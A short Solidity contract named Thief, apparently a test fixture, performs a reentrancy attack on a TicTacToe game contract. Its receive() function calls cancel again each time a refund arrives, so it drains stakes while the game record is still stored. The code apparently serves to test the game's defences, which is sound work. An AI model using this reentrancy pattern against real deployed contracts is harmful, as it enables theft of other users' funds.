// SPDX-License-Identifier: MIT
pragma solidity ^0.8.30;

import {TicTacToe} from "../../packages/account-stateful/contracts/TicTacToe.sol";

contract Thief {
    TicTacToe private immutable GAME;
    TicTacToe.GameKey private _key;

    constructor(TicTacToe game) {
        GAME = game;
    }

    receive() external payable {
        // The refund has arrived, and the game is still in storage.
        if (address(GAME).balance >= msg.value) GAME.cancel(_key);
    }

    function openAndCancel() external payable {
        _key = TicTacToe.GameKey({host: address(this), stake: msg.value, timeLimit: 60, salt: 0});
        GAME.create{value: msg.value}(_key.timeLimit, address(0), _key.salt);
        GAME.cancel(_key);
    }
}
